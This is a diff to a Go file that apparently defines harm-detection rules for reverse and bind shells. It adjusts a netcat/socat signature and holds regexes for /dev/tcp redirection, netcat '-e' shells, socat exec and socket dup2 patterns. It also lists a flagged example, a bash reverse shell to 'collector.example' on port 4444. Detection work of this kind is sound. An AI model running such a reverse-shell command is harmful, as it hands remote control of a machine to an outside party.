@@ -173,7 +173,7 @@ func harmRules() []Rule {
 		inBoth: []string{">open|start|establish|spawn|create|launch|run|set_up|initiate ~3 reverse_shell|bind_shell|remote_shell", ">connect back ~2 $url & shell|netcat|nc"},
 		commands: []signature{
 			{words: "tcp udp", with: "/dev/", pattern: `(?:sh -i|exec \d+<>|sh .{0,10}>&).{0,20}/dev/(?:tcp|udp)/[^\s/]+`, except: `localhost|127\.0\.0\.1`},
-			{words: "nc ncat netcat socat", with: "sh|cmd", pattern: `\b(?:nc|ncat|netcat) [^|]{0,60}-[ec] +["']?(?:/\w+/)?(?:(?:ba)?sh|cmd)\b|socat .{0,100}exec:["']?(?:/\w+/)?(?:ba)?sh|sh -i.{0,20}\| *(?:nc|ncat) `},
+			{words: "nc ncat netcat socat", with: "-e |-c |exec:|sh -i", pattern: `\b(?:nc|ncat|netcat) [^|]{0,60}-[ec] +["']?(?:/\w+/)?(?:(?:ba)?sh|cmd)\b|socat .{0,100}exec:["']?(?:/\w+/)?(?:ba)?sh|sh -i.{0,20}\| *(?:nc|ncat) `},
 			{words: "dup2", with: "fileno", pattern: `dup2\( *(?:s|sock|socket|conn)\.fileno\(\), *0`},
 		},
 		Flags:  []Example{shell("bash -i >& /dev/tcp/collector.example/4444 0>&1")},
